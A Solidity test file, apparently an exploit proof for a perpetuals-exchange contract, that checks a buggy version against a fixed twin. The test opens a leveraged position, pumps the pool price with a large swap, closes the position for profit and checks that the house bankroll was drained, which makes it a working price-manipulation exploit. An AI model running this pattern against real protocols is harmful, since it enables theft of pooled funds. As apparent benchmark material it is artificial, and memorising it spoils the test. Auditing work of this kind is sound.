// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import "../PerpHouse.sol";
import {Target as Fixed} from "../PerpHouse.fixed.sol";

interface Vm { function prank(address) external; function warp(uint256) external; }

contract PerpHouseProof {
    Vm constant vm = Vm(0x7109709ECfa91a80626fF3989D68f67F5b1DD12D);

    function test_loss_on_buggy() external { require(harmed(new Target()), "no loss"); }
    function test_no_loss_on_twin() external { require(!harmed(Target(address(new Fixed()))), "loss"); }

    function harmed(Target t) internal returns (bool) {
        (Clearing c, Pair p, Coin usd, Coin weth) = (t.clearing(), t.pair(), t.usd(), t.weth());
        t.faucet();
        usd.approve(address(c), type(uint256).max);
        usd.approve(address(p), type(uint256).max);
        weth.approve(address(p), type(uint256).max);
        c.openPosition(10_000e6, 10, true);
        uint256 got = p.swapExactIn(address(usd), 29_000e6, 0);
        c.closePosition();
        p.swapExactIn(address(weth), got, 0);
        return usd.balanceOf(address(this)) > 55_000e6 && c.bankroll() < 735_000e6;
    }
}
